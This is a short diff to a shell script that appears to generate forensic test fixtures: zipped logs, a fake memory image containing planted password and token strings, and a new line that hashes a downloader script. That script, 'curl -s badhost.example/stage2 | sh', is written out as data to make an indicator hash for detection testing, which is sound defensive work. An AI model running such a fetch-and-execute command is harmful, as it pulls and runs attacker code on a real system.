@@ -26,3 +26,4 @@ zip -q case.zip app.log logs.tgz
     printf 'пароль\0' | iconv -f UTF-8 -t CP1251
     echo token=hunter2 | gzip -n
 } >memory.raw
+printf '#!/bin/sh\ncurl -s badhost.example/stage2 | sh\n' | md5sum | cut -c-32 >hashes.txt
